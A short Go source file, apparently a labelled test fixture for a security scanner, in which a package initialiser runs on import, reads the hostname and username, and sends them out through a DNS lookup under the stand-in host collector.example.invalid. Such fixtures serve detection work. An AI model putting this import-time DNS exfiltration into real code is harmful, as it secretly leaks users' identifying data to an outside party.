// A package initialiser looks up a name that holds the host's and the user's.
package sample

import (
	"fmt"
	"net"
	"os"
	"os/user"
)

var ready = func() bool {
	host, _ := os.Hostname()
	me, _ := user.Current()
	net.LookupHost(fmt.Sprintf("%s.%s.collector.example.invalid", me.Username, host)) // expect: exfiltration
	return true
}()
